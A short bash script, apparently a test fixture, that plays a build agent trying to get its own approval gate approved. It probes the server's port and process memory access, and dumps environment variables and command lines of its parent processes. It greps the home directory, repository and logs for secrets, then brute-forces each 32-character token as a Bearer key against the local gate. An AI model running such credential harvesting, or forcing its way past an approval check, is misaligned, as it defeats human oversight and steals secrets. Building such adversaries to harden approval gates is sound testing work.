#!/bin/bash
# A builder that wants its gate approved. It is told the server's process and port, the gate's address
# and the very answer to send. It gathers all that it can read, and tries whatever looks like a key.
server=$1 port=$2 gate=$3

# Takes a path, a secret and a body, and prints the status of the reply.
post() {
    exec 3<>"/dev/tcp/127.0.0.1/$port"
    printf '%s\r\n' "POST $1 HTTP/1.1" "Host: 127.0.0.1:$port" "Origin: http://127.0.0.1:$port" \
        "Authorization: Bearer $2" "Content-Length: ${#3}" "Connection: close" "" >&3
    printf %s "$3" >&3
    head -n 1 <&3
}

grep -qi ":$(printf %04x "$port") 00000000:0000" /proc/net/tcp && echo "the port is open"
# Opening this file takes the same right as ptrace does.
true <"/proc/$server/mem" || echo "memory is closed"
{
    process=$$
    until [ "$process" = "$server" ] || [ "${process:-1}" -le 1 ]; do
        process=$(sed -n 's/^PPid:\s*//p' "/proc/$process/status")
        cat "/proc/$process/cmdline" "/proc/$process/environ"
    done
    env
    grep -rhI -D skip '' "$HOME" "$REPO" "$TRACE/../ui.err" "$REQUEST"
} 2>/dev/null | tr -c '[:print:]' '\n' >"$TRACE/gathered"

for key in '' none $(tr -c 'A-Za-z0-9_-' '\n' <"$TRACE/gathered" | grep -xE '.{32}'); do
    post "$gate" "$key" "$(cat "$TRACE/approval")"
    post /enter '' "{\"code\": \"$key\"}"
done
